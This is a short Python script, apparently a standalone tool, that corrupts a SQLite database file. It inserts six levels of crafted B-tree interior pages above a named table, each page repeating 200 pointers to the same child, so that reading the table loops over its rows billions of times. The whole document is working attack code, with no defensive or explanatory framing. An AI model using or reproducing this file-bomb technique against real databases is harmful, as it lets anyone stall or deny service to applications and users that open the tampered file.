#!/usr/bin/env python3
"""Usage: endless_table.py FILE TABLE. Puts levels of pages above a rowid table, each leading to the next many times."""

import sqlite3
import struct
import sys

PAGE_BYTES = 4096
LEVELS = 6
CELLS = 200
INTERIOR_PAGE = 5
PAGE_COUNT_OFFSET = 28


def interior_page(child):
    cells = b"".join(struct.pack(">IB", child, 1) for _ in range(CELLS))
    start = PAGE_BYTES - len(cells)
    header = struct.pack(">BHHHBI", INTERIOR_PAGE, 0, CELLS, start, 0, child)
    pointers = struct.pack(f">{CELLS}H", *range(start, PAGE_BYTES, len(cells) // CELLS))
    return (header + pointers).ljust(start, b"\0") + cells


path, table = sys.argv[1:]
(root,) = sqlite3.connect(path).execute("SELECT rootpage FROM sqlite_master WHERE name = ?", (table,)).fetchone()
with open(path, "r+b") as file:
    pages = list(iter(lambda: file.read(PAGE_BYTES), b""))
    pages.append(pages[root - 1])
    for _ in range(LEVELS):
        pages.append(interior_page(len(pages)))
    pages[root - 1] = pages.pop()
    file.seek(0)
    file.writelines(pages)
    file.seek(PAGE_COUNT_OFFSET)
    file.write(struct.pack(">I", len(pages)))
